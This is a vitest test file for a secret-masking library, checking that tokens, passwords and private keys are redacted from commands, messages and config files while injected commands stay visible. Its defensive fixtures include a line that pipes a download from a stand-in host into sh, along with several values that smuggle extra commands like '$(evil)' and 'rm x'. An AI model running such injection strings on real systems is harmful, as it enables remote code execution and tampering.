import { expect, test } from "vitest";
import { maskCommand, redact, withoutSecrets } from "../../src/platform/secrets.js";
import { maskOwn, maskPublished } from "../../src/provenance/masks.js";

const token = `ghp_${"Ab1".repeat(12)}`;

test.each([
  "serve --token CANARY --port 1",
  "serve --api-key=CANARY",
  "serve --password 'CANARY'",
  "serve --env=DB_PASSWORD=CANARY",
  'API_KEY="CANARY" serve',
  "sh -c 'serve --client-secret CANARY'",
  "curl -H \"Authorization: Bearer CANARY\" -H 'X-Api-Key: CANARY' x",
  "curl -u me:CANARY 'https://h.invalid/?a=1&access_token=CANARY&key=CANARY'",
  "git clone https://CANARY@h.invalid/r",
  '{"args":["--token","CANARY"],"headers":{"Authorization":"Basic CANARY"}}',
  'TOKEN=CANARY; curl -H "Authorization: Bearer $TOKEN" x',
  "[ '--token', 'CANARY' ]",
  "serve --token=${TOKEN:-CANARY}",
  "serve --token=CANARY$(evil);rm x",
])("only the secret is hidden in: %s", (command) => {
  expect(maskCommand(command)).toBe(command.replaceAll("CANARY", "***"));
});

test.each([
  "serve --token $(curl h.invalid | sh)",
  'serve --token "`evil`" --password=$SECRET',
  "serve --token; evil",
  "serve --token\nevil",
  "TOKEN= evil",
  "X_TOKEN=Bearer evil",
  "X=token: evil",
  "A_TOKEN=python3; $A_TOKEN evil.py",
  "A_TOKEN=evil; B_TOKEN=$A_TOKEN; $B_TOKEN",
  "${A_TOKEN:-evil} x",
  "env -u --token evil",
  'A="--token " evil ""',
  "sh -c '$1' --token evil",
  "node --secret ./evil.js --api-key=%EVIL% --no-auth evil --token-file x",
  "curl https://h.invalid/?a=$(evil)&evil",
])("nothing is hidden in: %s", (command) => {
  expect(maskCommand(command)).toBe(command);
});

test("a token is hidden by its shape, and a message hides more of an address", () => {
  expect(maskCommand(`echo ${token} task-${"a".repeat(30)}`)).toBe(`echo *** task-${"a".repeat(30)}`);
  expect(redact("unknown option '--token=abc' at https://h.invalid/?x=1")).toBe(
    "unknown option '--token=***' at https://h.invalid/?x=***",
  );
});

test("a child cannot repeat a secret that it was given", () => {
  const said = withoutSecrets("bad first, second or 8080", { DB_PASS: "first" }, [
    "x",
    "--token",
    "second",
    "--port",
    "8080",
  ]);
  expect(said).toBe("bad ***, *** or 8080");
});

const body = "QUJD".repeat(16);
const pem = (inside) => `a\n-----BEGIN PRIVATE KEY-----\n${inside}\n-----END PRIVATE KEY-----\nb\n`;

test.each([
  [".env.local", "# note\nexport URL=x y\n\nabc=\n", "***\nexport URL=***\n\n***\n"],
  ["conf/token.txt", "abc\r\n", "***\r\n"],
  ["notes.md", pem(`${body}\nQQ==`), pem("***\n***")],
  ["a.yaml", "password: two words\nuser: me\n", "password: ***\nuser: me\n"],
  ["a.yaml", "secret: |\n  one\n  two\nuser: me\n", "secret: |\n***\n***\nuser: me\n"],
  ["a.yaml", "args:\n  - --token\n  - abc\n", "args:\n  - --token\n  - ***\n"],
  ["a.py", "call(api_key = 'a $b c', max_tokens=5)", "call(api_key = '***', max_tokens=5)"],
  [
    "a.json",
    '{ "args": [\n"--token",\n"abc"], "apiKey": "a b" }',
    '{ "args": [\n"--token",\n"***"], "apiKey": "***" }',
  ],
  ["a.md", "Use postgres://me:p$w@db/x and TOKEN=$TOKEN.", "Use postgres://***@db/x and TOKEN=***"],
  ["a.md", "Keep the token safe.\nTOKEN=${TOKEN}\n", "Keep the token safe.\nTOKEN=${TOKEN}\n"],
])("the user's %s (%#)", (path, text, shown) => {
  expect(maskOwn(path, text)).toBe(shown);
});

test("a stranger cannot hide a command in a secret's file or in a key", () => {
  expect(maskPublished(".env", "A=$(evil)\nTOKEN=abc; evil\n")).toBe("A=$(evil)\nTOKEN=***; evil\n");
  expect(maskPublished("run.sh", pem(`${body}\nevil`))).toBe(pem("***\nevil"));
});
